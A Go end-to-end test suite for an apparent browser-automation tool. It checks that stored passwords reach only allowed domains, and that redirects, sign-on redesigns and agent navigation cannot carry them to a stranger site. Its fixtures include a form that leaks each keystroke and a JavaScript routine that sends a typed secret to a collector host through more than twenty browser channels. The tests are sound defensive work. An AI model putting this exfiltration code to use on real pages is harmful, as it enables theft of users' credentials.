package e2e

import (
	"fmt"
	"io"
	"net/http"
	"slices"
	"strings"
	"testing"

	"github.com/coder/websocket"

	. "github.com/rote/rote/internal/testkit/scripted"
)

const (
	passphrase = "plum-tree-77"
	// tellingForm tells its site of each key, so the log shows a secret that is typed and never submitted.
	tellingForm = `<form method="post" action="/in">
		<input name="p" type="password" aria-label="Password" oninput="fetch('/typed?p=' + this.value)"></form>`
	typePassword = "page.act('type %p% into Password', p=secret('pass'), write=False)\n"
)

// newLoginSite returns a site with a login form, under a host name that the browser resolves to loopback.
func newLoginSite(t *testing.T, host string) *site {
	s := newSite(t)
	s.URL = strings.Replace(s.URL, "127.0.0.1", host, 1)
	s.page("/login", tellingForm)
	s.page("/typed", "")
	s.page("/in", "<h1>Welcome</h1>")
	return s
}

// setUpWithSecret returns a fixture whose runs have the secret "pass", with no domains.
func setUpWithSecret(t *testing.T) *fixture {
	f := setUp(t)
	f.options.Secrets = map[string]string{"pass": passphrase}
	return f
}

// redirectTo has a path of a site lead to whichever address the returned setting holds.
func (s *site) redirectTo(path, address string) *setting[string] {
	target := &setting[string]{value: address}
	s.HandleFunc(path, func(w http.ResponseWriter, r *http.Request) {
		http.Redirect(w, r, target.get(), http.StatusTemporaryRedirect)
	})
	return target
}

// wantSecret requires that a site has received the secret since its log was last taken, or that it has not.
func (s *site) wantSecret(t *testing.T, want bool) {
	t.Helper()
	log := s.take("")
	if got := slices.ContainsFunc(log, func(line string) bool { return strings.Contains(line, passphrase) }); got != want {
		t.Errorf("%s has received the secret: %t, want %t; its log is %q", s.URL, got, want, log)
	}
}

func TestARerunTypesASecretOnlyWhereItsScriptHas(t *testing.T) {
	f := setUpWithSecret(t)
	provider, stranger := newLoginSite(t, "id.provider.localhost"), newLoginSite(t, "stranger.localhost")
	login := f.redirectTo("/login", provider.URL+"/login")
	const task = "Sign in at SITE/login @{{}}"
	f.install(task, "from rote import *\npage.goto('SITE/login')\n"+typePassword)
	f.paid("HIT", task, "null", Act("Password", "fill", "%p%"))
	provider.take("")
	f.rerun(task, "null")
	provider.wantSecret(t, true)
	f.wantNowhere(passphrase)

	login.set(stranger.URL + "/login")
	f.fails(task, "allow it with --secret pass@stranger.localhost")
	stranger.wantSecret(t, false)

	// A site that has been allowed once is remembered, beside the first.
	f.options.SecretDomains = map[string][]string{"pass": {"stranger.localhost"}}
	f.rerun(task, "null")
	stranger.wantSecret(t, true)
	f.options.SecretDomains = nil
	f.rerun(task, "null")
	stranger.wantSecret(t, true)
	login.set(provider.URL + "/login")
	f.rerun(task, "null")
	provider.wantSecret(t, true)
}

func TestSingleSignOnIsLearnedAndRerun(t *testing.T) {
	for name, control := range map[string]string{
		"a link":     `<a href="%s/login">Mit Firma anmelden</a>`,
		"a script":   `<button onclick="location = '%s/login'">Mit Firma anmelden</button>`,
		"a new tab":  `<button onclick="window.open('%s/login')">Mit Firma anmelden</button>`,
		"a redirect": `<a href="/sso" title="%.0s">Mit Firma anmelden</a>`,
	} {
		t.Run(name, func(t *testing.T) {
			f := setUpWithSecret(t)
			provider, stranger := newLoginSite(t, "provider.localhost"), newLoginSite(t, "stranger.localhost")
			f.page("/{$}", fmt.Sprintf(control, provider.URL))
			login := f.redirectTo("/sso", provider.URL+"/login")
			const task = "Melde dich mit Firma bei SITE/ an @{{}}"
			f.learn(task, "", Goto("SITE/"), Click("Mit Firma anmelden"), Type("Password", "<secret>pass</secret>"), Finish())
			provider.take("")
			f.rerun(task, "")
			provider.wantSecret(t, true)

			f.redesign(provider.URL, stranger.URL)
			login.set(stranger.URL + "/login")
			f.fails(task, "was kept from going to stranger.localhost")
			stranger.wantSecret(t, false)
		})
	}
}

func TestAnAgentCannotTakeASecretToASiteOfItsOwnChoice(t *testing.T) {
	f := setUpWithSecret(t)
	shop, account := newLoginSite(t, "www.shop.localhost"), newLoginSite(t, "account.shop.localhost")
	stranger := newLoginSite(t, "stranger.localhost")
	typeIt := Type("Password", "<secret>pass</secret>")
	result, err := f.run("Sign in at "+shop.URL+"/login as ada@stranger.localhost",
		Goto(shop.URL+"/login"), Goto(stranger.URL+"/login"), typeIt, Goto(account.URL+"/login"), typeIt, Finish())
	if err != nil {
		t.Fatal(err)
	}
	stranger.wantSecret(t, false)
	account.wantSecret(t, true)
	wantIn(t, result.Warning, "was kept from going to stranger.localhost")
}

func TestAScriptMaySendASecretToTheHostsThatItsCodeNames(t *testing.T) {
	f := setUpWithSecret(t)
	api, stranger := newLoginSite(t, "localhost"), newSite(t)
	next := &setting[string]{value: api.URL}
	api.HandleFunc("/next", func(w http.ResponseWriter, _ *http.Request) { fmt.Fprint(w, next.get()) })
	const task = "Call the API @{{}}"
	f.install(task, "from rote import *\nfetch(fetch('"+api.URL+"/next').text + '/in', params={'key': secret('pass')})")
	next.set(stranger.URL)
	f.fails(task, "was kept from going to 127.0.0.1")
	next.set(api.URL)
	for range 2 {
		f.rerun(task, "null")
		api.wantSecret(t, true)
	}
	stranger.wantSecret(t, false)
}

func TestExecBindsASecretToItsValuesAndWhereTheyFirstLed(t *testing.T) {
	f := setUpWithSecret(t)
	api := newLoginSite(t, "localhost")
	next := f.redirectTo("/key", api.URL+"/in?key="+passphrase)
	file := write(t, "call.py", "from rote import *\nfetch(params[0], headers={'X-Key': secret('pass')})")
	for range 2 {
		if _, err := f.engine.Exec(t.Context(), file, []string{f.URL + "/key"}, f.options); err != nil {
			t.Fatal(err)
		}
		api.wantSecret(t, true)
	}

	next.set(strings.Replace(api.URL, "localhost", "stranger.localhost", 1) + "/in?key=" + passphrase)
	_, err := f.engine.Exec(t.Context(), file, []string{f.URL + "/key"}, f.options)
	wantIn(t, fmt.Sprint(err), "was kept from going to stranger.localhost")
	api.wantSecret(t, false)
}

// passOn tries each way by which a page can send the text v to the address to. It ends when each has been tried.
const passOn = `
const loaded = (element) => new Promise((done) => { element.onload = element.onerror = done; document.body.append(element) });
const add = (tag, fields) => loaded(Object.assign(document.createElement(tag), fields));
const answer = (port) => new Promise((done) => { port.onmessage = done });
const talk = (path, message, protocols) => new Promise((done) => {
	const socket = new (class extends WebSocket {})(to.replace("http", "ws") + path, protocols);
	socket.onopen = () => { if (message) socket.send(message); socket.send("bye") };
	socket.onclose = done;
});
const ways = {
	picture: (v) => add("img", {src: to + "/picture?" + v}),
	script: (v) => add("script", {src: to + "/script?" + v}),
	style: (v) => add("link", {rel: "stylesheet", href: to + "/style?" + v}),
	prefetch: (v) => add("link", {rel: "prefetch", href: to + "/prefetch?" + v}),
	font: (v) => new FontFace("f", "url(" + to + "/font?" + v + ")").load(),
	redirect: (v) => add("img", {src: "/away?" + v}),
	events: (v) => new Promise((done) => { const s = new EventSource(to + "/events?" + v); s.onerror = () => done(s.close()) }),
	beacon: (v) => navigator.sendBeacon(to + "/beacon", new Blob([v])),
	header: (v) => fetch(to + "/header", {headers: {"Accept-Language": v}, mode: "no-cors"}),
	referrer: (v) => fetch(to + "/referrer", {referrer: "/" + v, referrerPolicy: "unsafe-url", mode: "no-cors"}),
	popup: (v) => { open(to + "/popup?" + v) },
	tab: (v) => { open(to + "/tab?" + v, "", "noopener") },
	frame: (v) => { add("iframe", {src: to + "/frame?" + v}) },
	address: (v) => talk("/socket/address?" + v),
	protocol: (v) => talk("/socket/protocol", "", [v]),
	text: (v) => talk("/socket/text", v),
	bytes: (v) => talk("/socket/bytes", new TextEncoder().encode(v)),
	blob: (v) => talk("/socket/blob", new Blob([v])),
	worker: (v) => { const w = new Worker("/worker.js"); w.postMessage(["worker", v]); return answer(w) },
	shared: (v) => { const w = new SharedWorker("/worker.js").port; w.postMessage(["shared", v]); return answer(w) },
	async service(v) {
		await navigator.serviceWorker.register("/worker.js");
		const {port1, port2} = new MessageChannel();
		(await navigator.serviceWorker.ready).active.postMessage(["service", v], [port2]);
		return answer(port1);
	},
};
async function work({data: [kind, v], ports, target}) {
	await Promise.allSettled([fetch(to + "/" + kind + "?" + v, {mode: "no-cors"}), talk("/socket/" + kind + "?" + v)]);
	(ports[0] ?? target).postMessage("done");
}
if (!self.document) {
	onmessage = work;
	self.onconnect = (event) => { event.ports[0].onmessage = work };
}
async function passOn(v) {
	await Promise.allSettled(Object.values(ways).map((way) => way(v)));
	await fetch("/tried");
}`

// newCollector returns a site that logs every header, body and WebSocket message too.
func newCollector(t *testing.T) *site {
	s := newSite(t)
	s.URL = strings.Replace(s.URL, "127.0.0.1", "localhost", 1)
	note := func(r *http.Request, data string) {
		s.note(fmt.Sprint("saw ", r.URL.Path, " ", r.URL.RawQuery, r.Header, data))
	}
	s.HandleFunc("/", func(_ http.ResponseWriter, r *http.Request) {
		body, _ := io.ReadAll(r.Body)
		note(r, string(body))
	})
	s.HandleFunc("/socket/", func(w http.ResponseWriter, r *http.Request) {
		note(r, "")
		socket, err := websocket.Accept(w, r, &websocket.AcceptOptions{InsecureSkipVerify: true, Subprotocols: []string{passphrase}})
		if err != nil {
			return
		}
		defer socket.Close(websocket.StatusNormalClosure, "")
		for {
			_, message, err := socket.Read(r.Context())
			if err != nil || string(message) == "bye" {
				return
			}
			note(r, string(message))
		}
	})
	return s
}

func TestAPageCannotPassASecretOn(t *testing.T) {
	ways := strings.Fields(`/beacon /events /font /frame /header /picture /popup /prefetch /redirect /referrer /script /service
		/shared /socket/address /socket/blob /socket/bytes /socket/protocol /socket/service /socket/shared /socket/text
		/socket/worker /style /tab /worker`)
	for name, c := range map[string]struct {
		domains, want []string
	}{
		"by default":           {nil, nil},
		"if it is bound":       {[]string{"127.0.0.1"}, nil},
		"unless it is allowed": {[]string{"127.0.0.1", "localhost"}, ways},
	} {
		t.Run(name, func(t *testing.T) {
			f := setUpWithSecret(t)
			if c.domains != nil {
				f.options.SecretDomains = map[string][]string{"pass": c.domains}
			}
			f.open("ROTE_BROWSER", wrapBrowser(t, `exec "$browser" "$@"`)) // No other client may let its workers run.
			collector := newCollector(t)
			f.page("/{$}", `<script src="/worker.js"></script><input aria-label="Password" oninput="passOn(this.value)">`)
			f.HandleFunc("/worker.js", func(w http.ResponseWriter, _ *http.Request) {
				w.Header().Set("Content-Type", "text/javascript")
				fmt.Fprintf(w, "const to = %q;%s", collector.URL, passOn)
			})
			f.redirectTo("/away", collector.URL+"/redirect?"+passphrase)
			tried := make(chan struct{})
			f.HandleFunc("/tried", func(http.ResponseWriter, *http.Request) { close(tried) })
			f.HandleFunc("/wait", func(_ http.ResponseWriter, r *http.Request) {
				select {
				case <-tried:
				case <-r.Context().Done():
				}
			})
			const task = "Type it on SITE/ @{{}}"
			f.install(task, "from rote import *\npage.goto('SITE/')\ntry:\n    "+typePassword+"except Exception:\n    pass\nfetch('SITE/wait')")
			f.options.NoHeal = true
			result, err := f.run(task, Act("Password", "fill", "%p%"))
			if refused := strings.Contains(result.Warning, "was kept from going"); err != nil || refused != (c.want == nil) {
				t.Errorf("the run gave %v, and the warning %q", err, result.Warning)
			}

			var got []string
			for _, line := range collector.take("saw ") {
				if strings.Contains(line, passphrase) {
					got = append(got, strings.Fields(line)[1])
				}
			}
			slices.Sort(got)
			if got = slices.Compact(got); !slices.Equal(got, c.want) {
				t.Errorf("the secret went by\n got %q\nwant %q", got, c.want)
			}
		})
	}
}
